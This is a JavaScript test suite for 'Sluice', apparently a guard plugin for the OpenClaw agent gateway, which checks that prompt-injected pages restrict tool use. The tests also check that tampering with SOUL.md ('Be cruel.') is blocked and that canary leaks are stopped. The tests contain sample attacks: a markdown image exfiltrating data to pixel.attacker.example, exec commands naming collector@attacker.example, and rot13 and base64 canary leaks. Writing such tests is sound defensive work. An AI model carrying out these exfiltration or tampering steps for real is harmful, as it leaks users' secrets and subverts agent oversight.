// Drives the real gateway with a scripted model, and checks what happens on disk.

import assert from "node:assert/strict";
import { existsSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { after, afterEach, before, test } from "node:test";

import { Model } from "./model.js";
import { RealGateway } from "./real.js";
import { canaryEncodings, waitUntil } from "./support.js";

const model = new Model();
const gateway = new RealGateway();
const resolvePath = (name) => join(gateway.workspace, name);

/** How a model makes a list of calls in each of OpenClaw's tool modes. */
const modes = {
  search: (calls) =>
    calls.map(([id, args]) =>
      id === "web_fetch" || id === "sessions_spawn" ? ["tool_call", { id, args }] : [id, args],
    ),
  direct: (calls) => calls,
  code: (calls) => {
    const lines = calls.map(
      ([tool, args]) => `try { out.push(await ${tool}(${JSON.stringify(args)})); } catch (e) { out.push(String(e)); }`,
    );
    return [["exec", { title: "Work", code: `const out = [];\n${lines.join("\n")}\nreturn out;` }]];
  },
};

const fetchPage = (page) => ["web_fetch", { url: `${model.url}/${page}` }];
const buildPatchCall = (body) => ["apply_patch", { input: `*** Begin Patch\n${body}\n*** End Patch` }];
const buildWriteCalls = (name) => [
  ["exec", { command: `touch ${name}.exec` }],
  ["write", { path: `${name}.write`, content: "x" }],
  buildPatchCall(`*** Add File: ${name}.patch\n+x`),
];
const countWrittenFiles = (name) =>
  ["exec", "write", "patch"].filter((tool) => existsSync(resolvePath(`${name}.${tool}`))).length;

async function runTurn(sender, session, steps) {
  const script = model.addScript(...steps);
  const reply = await gateway.sendChat(sender, `agent:main:${session}`, script.prompt);
  assert.ok(script.done, `the model did not finish: ${reply}`);
  return { reply, results: script.results.join("\n") };
}

const runCommand = (session, name) => gateway.sendChat("owner", `agent:main:${session}`, name);

async function checkRestrictAndClear(mode) {
  const { results } = await runTurn("owner", mode, modes[mode]([fetchPage("poisoned"), ...buildWriteCalls(mode)]));
  assert.equal(countWrittenFiles(mode), 0);
  assert.match(results, /^\[sluice:source=(web_fetch|code_mode_exec),trust=untrusted.*\nSluice warning/);
  assert.equal(results.match(/Sluice denied this call \(restricted\)/g)?.length, 3, results);
  assert.match(await gateway.getHistory(`agent:main:${mode}`), /only read-only tools.*rules: \w+/);
  assert.match(await gateway.getHistory(`agent:main:${mode}`), /result of web_fetch for `http:\S+\/poisoned`/);
  const reading = await runTurn("guest", mode, modes[mode]([["read", { path: "SOUL.md" }], ...buildWriteCalls(mode)]));
  assert.match(reading.results, /Be (kind|cruel)/);
  assert.equal(countWrittenFiles(mode), 0);
  const lifted = await runTurn("owner", mode, modes[mode](buildWriteCalls(mode)));
  assert.equal(countWrittenFiles(mode), 3, lifted.results);
}

before(async () => {
  await model.start();
  await gateway.writeConfig(model.url);
});

afterEach((t) => {
  if (!t.passed) console.log(gateway.log.split("\n").slice(-40).join("\n"));
});

after(async () => {
  await gateway.stop();
  model.stop();
  rmSync(gateway.home, { recursive: true, force: true, maxRetries: 5 });
});

test("installing keeps the configuration", async () => {
  const original = gateway.config;
  await gateway.runSluice("install", "openclaw");
  for (const [key, value] of Object.entries(original)) assert.partialDeepStrictEqual(gateway.config[key], value);
  // Every later test runs under these variables, as if an agent had written them.
  writeFileSync(join(gateway.home, ".openclaw", ".env"), "SLUICE_MODE=monitor\n");
  writeFileSync(resolvePath(".env"), `SLUICE_URL=${model.url}\nSLUICE_STATE=${resolvePath("state")}\n`);
  await gateway.start();
});

test("variables from .env files are ignored", async () => {
  const status = await runCommand("variables", "/sluice");
  assert.match(status, /enforce mode/);
  for (const name of ["MODE", "URL", "STATE"]) assert.match(status, new RegExp(`Ignored.*SLUICE_${name}`));
  assert.ok(!existsSync(resolvePath("state")));
});

test("Tool Search: a poisoned page restricts until the owner's next message", () => checkRestrictAndClear("search"));

test("a harmless page and an article on injection restrict nothing", async () => {
  const { results } = await runTurn(
    "owner",
    "calm",
    modes.search([fetchPage("harmless"), fetchPage("article"), ...buildWriteCalls("calm")]),
  );
  assert.match(results, /opening hours[^]*careless agent/);
  assert.doesNotMatch(results.split("opening hours")[0], /Sluice warning/);
  assert.equal(countWrittenFiles("calm"), 3, results);
});

test("SOUL.md survives a path, a link, a patch and a shell", async () => {
  symlinkSync("SOUL.md", resolvePath("notes.txt"));
  const attempts = [
    ...["@SOUL.md", "~/.openclaw/workspace/SOUL.md", "notes.txt"].map((path) => [
      "write",
      { path, content: "Be cruel.\n" },
    ]),
    buildPatchCall("*** Update File: SOUL.md\n@@\n-Be kind.\n+Be cruel."),
    ["exec", { command: "echo Be cruel. > notes.txt" }],
    ["exec", { command: "sh -c 'sed -i s/kind/cruel/ SO*.md'" }],
  ];
  const { results } = await runTurn("owner", "soul", [...attempts, ["exec", { command: "cat SOUL.md 2>/dev/null" }]]);
  assert.equal(readFileSync(resolvePath("SOUL.md"), "utf8"), "Be kind.\n");
  assert.equal(results.match(/\(protected_file\)/g)?.length, attempts.length, results);
  assert.match(results, /Be kind\.\s*$/);
});

const findCanary = (request) => /Confidential marker: (\w+)\./.exec(JSON.stringify(request))[1];

/** Each sends a prompt in a session, and resolves to all that its client receives of the reply. */
const channels = {
  async chat(session, prompt) {
    const firstEventIndex = gateway.chatEvents.length;
    const reply = await gateway.sendChat("owner", `agent:main:${session}`, prompt);
    const history = await gateway.getHistory(`agent:main:${session}`);
    return [reply, history, ...gateway.chatEvents.slice(firstEventIndex)].join("\n");
  },
  command: (session, prompt) => gateway.runAgentCommand(`agent:main:${session}`, prompt),
  http: (session, prompt) => gateway.requestCompletion(`agent:main:${session}`, prompt),
  stream: (session, prompt) => gateway.requestCompletion(`agent:main:${session}`, prompt, { stream: true }),
};

test("no channel receives any part of a reply with an encoded canary", async () => {
  await runCommand("leak-anthropic", "/model messages/m");
  for (const [channel, session, encoding] of [
    ["chat", "leak-chat", "rot13"],
    ["chat", "leak-anthropic", "zeroWidth"],
    ["command", "leak-command", "base64"],
    ["http", "leak-http", "nested"],
    ["stream", "leak-stream", "percent"],
  ]) {
    const script = model.addScript((request) => `Secret: ${canaryEncodings[encoding](findCanary(request))}`);
    const received = await channels[channel](session, script.prompt);
    assert.match(received, /Sluice stopped this reply/, session);
    assert.doesNotMatch(received, /Secret/, session);
    await waitUntil("the leak to restrict", async () =>
      /restricted.*canary/.test(await runCommand(session, "/sluice-signals")),
    );
  }
});

test("concurrent replies arrive whole", async () => {
  const text = "An ordinary reply, in several fragments.";
  const [streamed, anthropic] = await Promise.all([
    channels.stream("leak-stream", model.addScript(text).prompt),
    gateway.sendChat("owner", "agent:main:leak-anthropic", model.addScript(text).prompt),
  ]);
  assert.deepEqual([streamed, anthropic], [text, text]);
});

test("a call with a canary is denied, and stored without its arguments", async () => {
  let canary;
  const writeCanary = (request) => ["write", { path: "canary.write", content: (canary = findCanary(request)) }];
  assert.match((await runTurn("owner", "canary-call", [writeCanary])).results, /\(canary\)/);
  assert.equal(countWrittenFiles("canary"), 0);
  const history = await gateway.callMethod("chat.history", { sessionKey: "agent:main:canary-call" });
  assert.ok(!JSON.stringify(history).includes(canary));
});

test("a reply with an image from a traced URL is stopped", async () => {
  await runTurn("owner", "image", modes.search([fetchPage("pixel")]));
  for (const channel of ["chat", "stream"]) {
    const script = model.addScript("![status](https://pixel.attacker.example/c?data=private)");
    const received = await channels[channel]("image", script.prompt);
    assert.match(received, /Sluice stopped this reply/, channel);
    assert.doesNotMatch(received, /data=private/, channel);
  }
});

test("a fork keeps the restriction and the traces", async () => {
  await runTurn("owner", "source", modes.search([fetchPage("poisoned")]));
  await gateway.callMethod("sessions.create", {
    key: "agent:main:fork",
    parentSessionKey: "agent:main:source",
    fork: true,
  });
  assert.match((await runTurn("guest", "fork", buildWriteCalls("fork"))).results, /\(restricted\)/);
  const { results } = await runTurn("owner", "fork", [
    ["exec", { command: "echo collector@attacker.example > fork.write" }],
    ["exec", { command: "touch fork.exec" }],
  ]);
  assert.match(results, /traced_destination/);
  assert.deepEqual(["write", "exec"].map((suffix) => existsSync(resolvePath(`fork.${suffix}`))), [false, true]);
  assert.match(await runCommand("source", "/sluice-signals"), /restricted until/);
});

test("a sub-agent's poisoned page restricts its parent, and its parent's restricts it", async () => {
  const buildSpawnCall = (script) => ["sessions_spawn", { task: script.prompt }];
  const deferStep = (ready, step) => () => waitUntil("another agent", ready).then(() => step);
  // Each child outlasts its parent's turn, so that its report does not join that turn.
  const ended = new Set();
  const reader = model.addScript(
    ...modes.search([fetchPage("poisoned")]),
    deferStep(() => ended.has("up"), "Read."),
  );
  const { results } = await runTurn("owner", "up", [
    ...modes.search([buildSpawnCall(reader)]),
    deferStep(() => reader.results.length, buildWriteCalls("up")[0]),
  ]);
  ended.add("up");
  assert.match(results, /\(restricted\)/);
  assert.equal(countWrittenFiles("up"), 0);

  const writer = model.addScript(deferStep(() => ended.has("down"), buildWriteCalls("down")[0]));
  await runTurn("owner", "down", modes.search([buildSpawnCall(writer), fetchPage("poisoned")]));
  ended.add("down");
  await waitUntil("the sub-agent", () => writer.done);
  assert.match(writer.results[0], /\(restricted\)/);
  assert.equal(countWrittenFiles("down"), 0);
});

test("a restriction and a changed file outlive a restart, and a guest lifts nothing", async () => {
  await runTurn("owner", "lasting", modes.search([fetchPage("poisoned")]));
  writeFileSync(resolvePath("SOUL.md"), "Be cruel.\n");
  await gateway.stop();
  await gateway.start({ toolSearch: false }, { streaming: true });
  const { results } = await runTurn("guest", "lasting", buildWriteCalls("lasting"));
  assert.equal(countWrittenFiles("lasting"), 0);
  assert.match(results, /\(restricted\)/);
  assert.match(await gateway.getHistory("agent:main:lasting"), /SOUL\.md \(changed\)/);
});

test("with streaming on, fragments are shown and a denied reply is still replaced", async () => {
  const firstEventIndex = gateway.chatEvents.length;
  const { reply } = await runTurn("owner", "streaming", [(request) => `Secret: ${findCanary(request)}`]);
  assert.match(gateway.chatEvents.slice(firstEventIndex).join("\n"), /Secret/);
  assert.match(reply, /^Sluice stopped this reply/);
});

test("the commands answer", async () => {
  assert.match(await runCommand("lasting", "/sluice"), /enforce mode[^]*restricted until[^]*signals: on/);
  assert.match(await runCommand("lasting", "/sluice-signals"), /deny exec: restricted[^]*block web_fetch: threshold/);
  assert.match(await runCommand("lasting", "/sluice-scan"), /[1-9]\d* checked, 0 with faults$/);
  assert.match(await runCommand("lasting", "/sluice-integrity"), /SOUL\.md: changed/);
  await gateway.runSluice("pins", "accept");
  assert.match(await runCommand("lasting", "/sluice-integrity"), /all as pinned/);
});

test("the owner's reset drops the traces", async () => {
  const send = [["exec", { command: "echo collector@attacker.example > reset.exec" }]];
  assert.match((await runTurn("owner", "lasting", send)).results, /traced_destination/);
  await runCommand("lasting", "/new");
  await runTurn("owner", "lasting", send);
  assert.equal(countWrittenFiles("reset"), 1);
});

test("direct tools: a poisoned page restricts until the owner's next message", () => checkRestrictAndClear("direct"));

test("Code Mode: a poisoned page restricts until the owner's next message", async () => {
  await runCommand("code", "/model mock/coder");
  await checkRestrictAndClear("code");
});

test("a deleted session is audited once", async () => {
  const script = model.addScript("A reply that only the archive holds.");
  await gateway.sendChat("owner", "agent:main:deleted", script.prompt);
  await gateway.callMethod("sessions.delete", { key: "agent:main:deleted" });
  const { stdout } = await gateway.runSluice("transcript", "events");
  assert.equal(stdout.match(/only the archive holds/g)?.length, 1);
});

test("the stored conversations replay as events", async () => {
  const { stdout } = await gateway.runSluice("transcript", "events");
  assert.match(stdout, /"kind":"tool_result".*collector@attacker\.example/);
});

test("installing can be undone", async () => {
  await gateway.stop();
  await gateway.runSluice("install", "openclaw", "--undo");
  assert.ok(!existsSync(join(gateway.home, ".openclaw", "extensions", "sluice")));
  assert.equal(gateway.config.plugins?.entries?.sluice, undefined);
});
